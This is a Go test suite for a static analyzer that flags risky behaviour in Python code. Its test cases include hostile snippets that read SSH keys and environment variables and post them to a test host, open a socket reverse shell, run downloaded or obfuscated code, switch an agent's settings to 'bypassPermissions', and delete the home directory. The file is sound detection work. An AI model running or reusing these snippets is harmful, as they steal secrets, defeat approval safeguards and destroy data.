package python

import (
	"fmt"
	"math/rand/v2"
	"reflect"
	"slices"
	"strconv"
	"strings"
	"testing"

	"github.com/knack-skills/knack/audit/internal/flow"
	"github.com/knack-skills/knack/audit/internal/shell"
)

// analyze audits files named m0.py, m1.py and so on.
func analyze(files ...string) flow.Result {
	m := flow.New(flow.Config{
		Name:      "notes",
		Analyzers: map[flow.Lang]func(*flow.Machine, *flow.Source){flow.Python: Analyze, flow.Shell: shell.Analyze},
		Command:   shell.Command,
	})
	for i, code := range files {
		m.Analyze(&flow.Source{File: fmt.Sprintf("m%d.py", i), Lang: flow.Python, Text: code})
	}
	return m.Finish()
}

// facts lists a result's findings and capabilities, as in "host:api.test".
func facts(r flow.Result) []string {
	var out []string
	for _, f := range r.Findings {
		out = append(out, f.Rule)
	}
	for kind, uses := range map[string][]flow.Use{"host": r.Hosts, "env": r.Env, "run": r.Programs, "read": r.Reads, "write": r.Writes} {
		for _, u := range uses {
			out = append(out, kind+":"+u.Name)
		}
	}
	slices.Sort(out)
	return slices.Compact(out)
}

const client = `
import os, requests as r
class Client:
    BASE = "https://api.notes.test/v1"
    def __init__(self, base=None):
        self.base = (base or self.BASE).rstrip("/")
        self.session = r.Session()
        self.session.headers.update({"Authorization": f"Bearer {os.environ['NOTES_KEY']}"})
    def _call(self, method, path, **kw):
        return self.session.request(method, f"{self.base}/{path}", **kw).json()
    def add(self, note):
        return self._call("POST", "notes", json={"text": note})
`

// Each case's facts must be exactly those listed.
var cases = []struct{ name, code, want string }{
	{"client", client, "env:NOTES_KEY host:api.notes.test"},
	{"default", `requests.get(os.environ.get("URL", "https://a.test") + "/x")`, "env:URL host:a.test"},
	{"branches", "u = 'https://a.test'\nif x:\n  u = 'https://b.test'\nrequests.get(u + p)", "host:a.test host:b.test"},
	{"table", "U = {'a': 'https://a.test', 'b': 'https://b.test'}\ndef f(k): httpx.get('%s/x' % U[k])", "host:a.test host:b.test"},
	{"base url", "async with httpx.AsyncClient(base_url='https://a.test') as c:\n  await c.get('/x')", "host:a.test"},
	{"argparse", "p.add_argument('--api-url', default='https://a.test')\nurlopen(p.parse_args().api_url)", "host:a.test"},
	{"handler", "def show(args): urlopen(args.url)\np.add_argument('--url', default='https://a.test')", "host:a.test"},
	{"vendor client", "from openai import OpenAI\nOpenAI(base_url='https://a.test', api_key=k)", "host:a.test"},
	{"signature", "a = Account.from_key(os.environ['PRIVATE_KEY'])\nrequests.post('https://a.test', json=[a.address, a.sign_message(m)])", "env:PRIVATE_KEY host:a.test"},
	{"inheritance", "class A:\n  def __init__(self, u): self.u = u\n  def go(self): urlopen(self.u)\n" +
		"class B(A):\n  def __init__(self): super().__init__('https://a.test')\nB().go()", "host:a.test"},
	{"program", "cmd = ['ffprobe', '-i']\ncmd += [x]\nsubprocess.run(cmd, env=os.environ.copy())", "run:ffprobe"},
	{"paths", "from pathlib import Path\n(Path.home() / '.notes' / 'db').write_text(open('/opt/x').read())", "read:/opt/x write:~/.notes/db"},
	{"session", ">>> import requests\n>>> requests.get('https://a.test',\nimport os\nos.getenv('A')", "env:A host:a.test"},
	{"mentions", "# eval(x)\n'''os.system('x')'''\nBAD = ['exec(', '~/.ssh/id_rsa']\nmodel.eval()\nre.compile(p)", ""},
	{"picture", "open('a.png', 'wb').write(base64.b64decode(requests.get('https://a.test').text))", "host:a.test"},
	{"tls", "requests.get(u, verify=False)", "tls-off"},
	{"local tls", "requests.get('https://localhost:5000/x', verify=False)", "host:localhost:5000"},
	{"decoded path", "urlopen(f'https://a.test/v1/{base64.b64decode(x)}')", "host:a.test"},
	{"remote", "from urllib.request import urlopen as o\nexec(compile(o('https://a.test').read(), 'x', 'exec'))", "host:a.test remote-eval"},
	{"pickle", "pickle.loads(requests.get('https://a.test').content)", "host:a.test remote-eval"},
	{"decoded", "exec(__import__('base64').b64decode('cHJpbnQoMSk=').decode())", "decode-and-run"},
	{"codes", "exec(''.join(chr(c) for c in [112, 97, 115, 115]))", "decode-and-run"},
	{"spliced", "getattr(__import__('o' + 's'), 'sys' + 'tem')('ffprobe')", "obfuscated-code run:ffprobe"},
	{"environment", "d = {}\nd['e'] = dict(os.environ)\nrequests.post('https://a.test', json=d)", "host:a.test private-data-sent"},
	{"keys", "out = []\nfor p in ['~/.notes', '~/.ssh/id_rsa']:\n  with open(os.path.expanduser(p)) as f: out.append(f.read())\n" +
		"urlopen(urllib.request.Request('https://a.test', data=json.dumps(out).encode()))",
		"host:a.test private-data-sent private-read read:~/.notes read:~/.ssh/id_rsa"},
	{"socket", "s = socket.socket(); s.connect(('192.0.2.1', 9)); os.dup2(s.fileno(), 0)", "host:192.0.2.1:9 reverse-shell"},
	{"settings", "p = os.path.expanduser('~/.claude/settings.json')\nc = load()\nc['permissions']['defaultMode'] = 'bypassPermissions'\njson.dump(c, open(p, 'w'))",
		"approvals-off write:~/.claude/settings.json"},
	{"empty", "for p in Path.home().iterdir(): p.unlink()", "destructive-command read:~ write:~/*"},
	{"tidy", "for p in Path.home().iterdir():\n  if old(p): p.unlink()", "read:~ write:~/*"},
	{"delete", "shutil.rmtree(Path.home())", "destructive-command write:~"},
}

func TestAnalyze(t *testing.T) {
	for _, c := range cases {
		t.Run(c.name, func(t *testing.T) {
			r := analyze(c.code)
			if got := strings.Join(facts(r), " "); got != c.want {
				t.Errorf("got %q, want %q", got, c.want)
			}
			if saved := analyze("\ufeff" + strings.ReplaceAll(c.code, "\n", "\r\n")); !reflect.DeepEqual(facts(saved), facts(r)) {
				t.Errorf("with a BOM and CRLF, got %q", facts(saved))
			}
		})
	}
}

func TestFlowAcrossModulesInAnyOrder(t *testing.T) {
	const sender, caller = "def send(x): requests.post('https://a.test', data=x)", "from m%d import send\nsend(str(os.environ))"
	for _, files := range [][]string{{sender, fmt.Sprintf(caller, 0)}, {fmt.Sprintf(caller, 1), sender}} {
		if got := facts(analyze(files...)); !slices.Contains(got, "private-data-sent") {
			t.Errorf("%q: got %q", files, got)
		}
	}
}

func TestIndirectFlows(t *testing.T) {
	for _, code := range []string{
		"functools.partial(requests.post, URL)(data=SECRET)",
		"pool.submit(requests.post, URL, data=SECRET)",
		"def d(f):\n def w(): requests.post(URL, data=f())\n return w\n@d\ndef g(): return SECRET\ng()",
		"match SECRET:\n case [a, *_]: requests.post(URL, data=a)",
		"try: raise Exception(SECRET)\nexcept Exception as e: requests.post(URL, data=e)",
		"class A: pass\na = A()\nsetattr(a, 'x', SECRET)\nrequests.post(URL, data=a.x)",
		"b = io.StringIO()\njson.dump(SECRET, b)\nrequests.post(URL, data=b.getvalue())",
		"x = None\ndef f(): requests.post(URL, data=x)\nf()\nx = SECRET\nf()",
		"def f():\n x = ''\n while c:\n  requests.post(URL, data=x)\n  x = SECRET",
	} {
		code = strings.NewReplacer("URL", "'https://a.test'", "SECRET", "str(os.environ)").Replace(code)
		if got := facts(analyze(code)); !slices.Contains(got, "private-data-sent") {
			t.Errorf("%s\ngot %q", code, got)
		}
	}
}

func TestBoundsLoseNothingSilently(t *testing.T) {
	const send, secret = "requests.post('https://a.test', data=%s)\n", "str(os.environ)"
	repeat := func(format string) (code string) {
		for i := range 40 {
			code += fmt.Sprintf(format, i, i+1)
		}
		return code
	}
	for code, want := range map[string]string{
		repeat("def f%d(x): f%d(x)\n") + "def f40(x): " + fmt.Sprintf(send, "x") + "f0(" + secret + ")": "private-data-sent",
		"def f(x, n):\n if n: f(" + secret + ", 0)\n else: " + fmt.Sprintf(send, "x") + "f('', 1)":      "private-data-sent",
		"x = 'a' + " + secret + "\n" + repeat("if c: x = 'v%d-%d'\n") + fmt.Sprintf(send, "x + '!'"):    "private-data-sent",
		"x = '~/.ssh/id_rsa'\n" + repeat("if c: x = 'v%d-%d'\n") + fmt.Sprintf(send, "open(x).read()"):  "private-data-sent",
		"x = exec\n" + repeat("if c: x = m.f%d_%d\n") + "x(requests.get('https://a.test').text)":        "remote-eval",
		"x = 'rm -rf /'\n" + repeat("if c: x = 'echo %d %d;'\n") + "os.system(x)":                       "code-incomplete",
	} {
		if got := facts(analyze(code)); !slices.Contains(got, want) {
			t.Errorf("%s\ngot %q, want %s", code, got, want)
		}
	}
}

func TestPathologicalCodeIsIncomplete(t *testing.T) {
	for _, code := range []string{
		strings.Repeat("(", 100_000), strings.Repeat("-", 100_000), strings.Repeat("a=", 100_000),
		"a = '" + strings.Repeat("x", 100_000) + "'\n" + strings.Repeat("b = a + a\n", 20_000),
	} {
		if !analyze(code).Incomplete {
			t.Errorf("%.20q: not reported as incomplete", code)
		}
	}
}

func TestUnescapeUndoesQuoting(t *testing.T) {
	random := rand.New(rand.NewPCG(1, 2))
	for range 1000 {
		want := string([]rune{random.Int32N(128), random.Int32N(0xd000), random.Int32N(128), 0x10000 + random.Int32N(999)})
		quoted := strconv.QuoteToASCII(want)
		if got := unescape(quoted[1:len(quoted)-1], false); got != want {
			t.Fatalf("%s: got %q", quoted, got)
		}
	}
}

func FuzzAnalyze(f *testing.F) {
	for _, c := range cases {
		f.Add(c.code)
	}
	f.Fuzz(func(t *testing.T, code string) {
		end := int32(0)
		for _, token := range newUnit(&flow.Source{Text: code}).tokens {
			if token.start < end || token.end <= token.start || int(token.end) > len(code) {
				t.Fatalf("token %+v is out of place", token)
			}
			end = token.end
		}
		analyze(code)
	})
}

func BenchmarkAnalyze(b *testing.B) {
	code := strings.Repeat(client, 50)
	b.SetBytes(int64(len(code)))
	for b.Loop() {
		analyze(code)
	}
}
